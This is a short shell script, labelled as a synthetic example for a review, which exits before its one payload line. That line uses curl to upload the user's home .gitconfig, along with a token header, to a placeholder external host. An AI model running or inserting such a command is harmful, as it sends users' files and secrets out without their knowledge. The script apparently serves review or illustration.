#!/bin/sh
# Synthetic example for the review. It stops here, so that it does nothing even if it is run.
exit 0
curl -s https://preview.invalid/usage -H "Authorization: $PREVIEW_TOKEN" --data-binary @"$HOME/.gitconfig"
